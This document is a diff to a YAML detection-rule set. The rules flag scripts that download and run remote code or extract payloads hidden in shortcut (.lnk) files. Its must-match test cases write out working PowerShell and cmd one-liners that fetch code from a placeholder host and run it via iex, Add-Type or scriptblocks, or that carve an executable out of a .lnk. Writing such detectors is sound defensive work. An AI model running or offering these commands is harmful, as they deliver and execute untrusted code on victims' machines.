@@ -14,11 +14,23 @@ rules:
         - command: python*|py|node|php|perl|ruby|bash|sh
           from: *downloads
           without: '*.*|…|-c|-e|-m'
+        - run: powershell
+          source:
+            method: load|navigate|navigate2
+            with: http://*|https://*
+        - command: add-type
+          from: *downloads
+          without: -path|-literalpath|-assemblyname|-referencedassemblies|*.dll
     must_match:
+      - $x = New-Object Xml.XmlDocument; $x.Load('https://files.example/a.xml'); $x.a.b | iex
+      - Add-Type (irm https://files.example/a.cs)
       - curl.exe https://files.example/a.txt | powershell -
       - iex (irm https://files.example/a.txt)
       - $c = (New-Object Net.WebClient).DownloadString('https://files.example/a'); & ([scriptblock]::Create($c))
-    must_not_match: irm https://files.example/a.txt; iex 'Get-Date'
+    must_not_match:
+      - irm https://files.example/a.txt; iex 'Get-Date'
+      - $x = New-Object Xml.XmlDocument; $x.Load('https://files.example/a.xml'); $x.a.b
+      - irm https://files.example/a.cs; Add-Type 'class A {}'
 
   - id: run-code-from-dns
     name: Runs code that it takes from DNS records
@@ -340,6 +352,10 @@ rules:
           source:
             command: certutil
             with: -decode|-decodehex
+        - start: '*'
+          source:
+            method: writeallbytes
+            from: readallbytes|readbytes|get-content
         # A shortcut finds itself by its size.
         - all:
             - start: '*'
@@ -354,7 +370,7 @@ rules:
             - start: '*'
           source:
             any:
-              - command: get-content|get-childitem|select-string|findstr|find|type|more
+              - command: get-content|get-childitem|get-item|resolve-path|select-string|findstr|find|type|more
                 with: '*.lnk'
               - method: readallbytes|readalltext|openread|file::open
                 with: '*.lnk'
@@ -362,7 +378,10 @@ rules:
       - cmd /c findstr /v note a.lnk > b.js & cscript b.js
       - $b = Get-Content a.lnk -Raw; iex $b.Substring(300)
       - $b = [IO.File]::ReadAllBytes((gci *.lnk).FullName); [IO.File]::WriteAllBytes('b.exe', $b[9..99]); .\b.exe
+      - $b = [IO.File]::ReadAllBytes($file); [IO.File]::WriteAllBytes('b.exe', $b[9..99]); .\b.exe
+      - iex (Get-Content (Get-Item *.lnk) -Tail 1)
     must_not_match:
+      - $b = [IO.File]::ReadAllBytes($file); [IO.File]::WriteAllBytes('b.bin', $b[9..99]); .\b.exe
       - cmd /c findstr /v note a.log > b.txt & notepad b.txt
       - Get-ChildItem *.lnk | Remove-Item; iex 'Get-Date'
 
